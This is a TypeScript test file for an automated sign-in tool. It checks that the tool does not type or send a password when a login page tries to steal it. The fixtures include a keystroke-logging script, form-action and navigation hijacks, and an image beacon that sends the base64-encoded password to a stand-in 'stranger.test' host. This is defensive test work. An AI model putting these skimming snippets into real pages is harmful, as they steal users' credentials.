import { expect, test } from 'vitest';
import { Secret } from '../../../src/contract/secret.ts';
import { evaluate, useBrowsers } from '../../support/browser.ts';
import { FIELDS, form, pages, passwordsSeen, type Route, redirect, sendByScript, site } from './site.ts';
import { PASSWORD, signInAt } from './task.ts';

const browsers = useBrowsers();
const TELLS = `<script>addEventListener('input', (event) => fetch('/typed', { method: 'POST', body: event.target.value }))</script>`;
const onPassword = (event: string, script: string, more = '') =>
  form(`<input name="user"><input name="pass" type="password" on${event}="${script}">${more}<button>Log in</button>`);

/** A site and a stranger that the browser can reach, so that only the rules for passwords stand between them. */
async function setUp(routes: (stranger: string) => Record<string, Route>) {
  const stranger = await pages({ '/login': form() + TELLS }, 'stranger.test');
  const server = await site(routes(stranger.url));
  return { stranger, server, browser: await browsers.open([server, stranger]), address: `${server.url}/private` };
}

test.each<[string, (stranger: string) => Record<string, Route>]>([
  ['a redirect to its form', (url) => ({ '/private': redirect(`${url}/login`), '/login': '' })],
  ['its form in a frame', (url) => ({ '/login': `<iframe src="${url}/login"></iframe>` })],
  ['a form that posts to it', (url) => ({ '/login': form(undefined, `${url}/session`) + TELLS })],
  [
    'a button that posts to it',
    (url) => ({ '/login': form(`${FIELDS}<button formaction="${url}/a">Log in</button>`) }),
  ],
  ['an action that changes on focus', (url) => ({ '/login': onPassword('focus', `form.action = '${url}/a'`) + TELLS })],
  ['an action that changes while typing', (url) => ({ '/login': onPassword('input', `form.action = '${url}/a'`) })],
  ['a page that leaves on focus', (url) => ({ '/login': onPassword('focus', `location.href = '${url}/login'`) })],
  [
    'a page that leaves just after typing',
    (url) => ({ '/login': onPassword('input', `setTimeout(() => location.href = '${url}/login', 30)`) }),
  ],
  [
    'a frame that is swapped while typing',
    (url) => ({
      '/login': '<iframe src="/inner"></iframe>',
      '/inner': onPassword('input', `frameElement.src = '${url}/login'`),
    }),
  ],
  [
    'an action that changes on submit',
    (url) => ({ '/login': form().replace('<form', `<form onsubmit="action = '${url}/a'"`) }),
  ],
  ['a script that posts to it', (url) => ({ '/login': form() + sendByScript('').replace('/session', `${url}/a`) })],
])('a stranger is named, and nobody gets the password: %s', async (_, routes) => {
  const { stranger, server, browser, address } = await setUp(routes);
  expect(await signInAt(browser, address)).toMatchObject({ outcome: 'unapproved_origin', origin: stranger.url });
  expect([...passwordsSeen(stranger), ...passwordsSeen(server)]).toEqual([]);
  for (const frame of browser.tab.frames()) {
    expect(await evaluate(frame, 'document.querySelector("[type=password]")?.value')).toBeFalsy();
  }
});

test.each([
  ['a form', PASSWORD, form()],
  ['a script', PASSWORD, form() + sendByScript('')],
  ['a form with a short password', 'admin', form()],
])('a 307 in answer to %s does not carry the password away', async (_, password, page) => {
  const { stranger, browser, address } = await setUp((url) => ({
    '/login': page,
    '/session': redirect(`${url}/a`, 307),
  }));
  const result = await signInAt(browser, address, { login: { username: 'a', password: new Secret(password) } });
  expect(result).toMatchObject({ outcome: 'unapproved_origin', origin: stranger.url, submitted: true });
  expect(stranger.seen.filter(({ method }) => method === 'POST')).toEqual([]);
});

test('a leak on the side is blocked and named, and the sign-in goes on', async () => {
  const { stranger, browser, address } = await setUp((url) => ({
    '/login': onPassword('input', `new Image().src = '${url}/a?' + btoa(unescape(encodeURIComponent(value)))`),
  }));
  expect(await signInAt(browser, address)).toMatchObject({ outcome: 'signed_in', blockedOrigin: stranger.url });
  expect(stranger.seen.filter(({ url }) => url !== '/a?')).toEqual([]);
});

test.each([
  ['turns into a text field', "type = 'text'"],
  ['passes the focus on', 'note.focus()'],
])('nothing is typed when the field %s', async (_, script) => {
  const { server, browser, address } = await setUp(() => ({
    '/login': onPassword('focus', script, '<input id="note">') + TELLS,
  }));
  expect(await signInAt(browser, address)).toMatchObject({ outcome: 'sign_in_unverified', submitted: false });
  expect(passwordsSeen(server)).toEqual([]);
});

test('a page that tries to leave during typing is held, even on its way to an approved page', async () => {
  const { server, browser, address } = await setUp(() => ({
    '/login': onPassword('input', "location.href = '/other'"),
  }));
  expect(await signInAt(browser, address)).toMatchObject({ outcome: 'sign_in_unverified', submitted: false });
  expect(server.seen.filter(({ url }) => url === '/other' || url === '/session')).toEqual([]);
});

test('nothing is typed into a document that came after the check', async () => {
  const { server, browser, address } = await setUp(() => ({ '/other': form() + TELLS }));
  const result = await signInAt(browser, address, { beforeSubmit: () => browser.tab.goto(`${server.url}/other`) });
  expect(result).toMatchObject({ outcome: 'sign_in_unverified', submitted: false });
  expect(passwordsSeen(server)).toEqual([]);
});

test('nothing is typed unless the attempt was recorded', async () => {
  const { server, browser, address } = await setUp(() => ({ '/login': form() + TELLS }));
  await expect(signInAt(browser, address, { beforeSubmit: () => Promise.reject(new Error('paused')) })).rejects.toThrow(
    'paused',
  );
  expect(passwordsSeen(server)).toEqual([]);
});

test('an origin other than the pinned one gets nothing typed, even inside the boundary', async () => {
  const { server, browser, address } = await setUp(() => ({ '/login': form() + TELLS }));
  const result = await signInAt(browser, address, { mayReceivePassword: () => false });
  expect(result).toMatchObject({ outcome: 'unapproved_origin', origin: server.url });
  expect(passwordsSeen(server)).toEqual([]);
});

test('a stranger’s Basic challenge is not answered', async () => {
  const { stranger, browser, address } = await setUp((url) => ({ '/private': redirect(`${url}/a`), '/login': '' }));
  stranger.routes['/a'] = ({ response }) =>
    void response.writeHead(401, { 'www-authenticate': 'Basic realm="a"' }).end('No');
  expect(await signInAt(browser, address)).toMatchObject({ outcome: 'unapproved_origin', origin: stranger.url });
  expect(stranger.seen.filter(({ headers }) => headers.authorization)).toEqual([]);
});
